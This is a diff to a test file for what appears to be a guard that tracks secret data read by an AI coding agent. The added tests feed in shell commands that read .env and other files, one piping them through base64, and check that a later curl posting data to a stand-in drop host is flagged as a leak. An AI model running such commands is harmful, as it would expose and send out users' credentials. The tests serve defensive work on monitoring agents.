@@ -1,3 +1,4 @@
+// biome-ignore-all lint/suspicious/noTemplateCurlyInString: these are shell expansions
 import { appendFileSync, renameSync, symlinkSync, writeFileSync } from 'node:fs';
 import { dirname, join } from 'node:path';
 import { describe, expect, test, vi } from 'vitest';
@@ -11,6 +12,27 @@ const DROP = 'https://drop.example/in';
 const wary = async (host, options) => (await exposed(host, options)).does({ read: 'list.txt' });
 const holdsSecret = async (model) =>
   (await model.before({ run: `curl -d x ${DROP}` })).reason.includes('secret_would_leave');
+
+test.each([
+  'for f in $(ls -A); do cat "$f"; done',
+  'names=(.env); cat "${names[@]}" | base64',
+  'f=list.txt; declare f=$(ls -A | head -1); cat $f',
+  'f=list.txt; show() { cat $f; }; f=.env; show',
+  'cd src; up() { cd ..; }; up; grep -r = .',
+])('a secret keeps its label when it is read by %s', async (run) => {
+  const model = await agent('claude-code').does(
+    { run, shows: run.endsWith('64') ? 'UEFZ' : 'PAY_KEY=demo7731' },
+    { read: 'node_modules/left/README.md' },
+  );
+  expect(await holdsSecret(model)).toBe(true);
+});
+
+test('twin: an unknown name that shows no secret is only untrusted, as is a dependency that a function reads', async () => {
+  for (const run of ['cat "$(head -1 list.txt)"', 'show() { cat README.md; show; }; cd node_modules/left; show']) {
+    const model = await agent('claude-code').does({ run });
+    expect([await model.isExposed(), await holdsSecret(model)]).toEqual([true, false]);
+  }
+});
 
 describe.each(HOSTS)('a conversation in %s', (host) => {
   test.each(['resume', 'compact', 'startup'])('keeps its labels across %s', async (source) => {
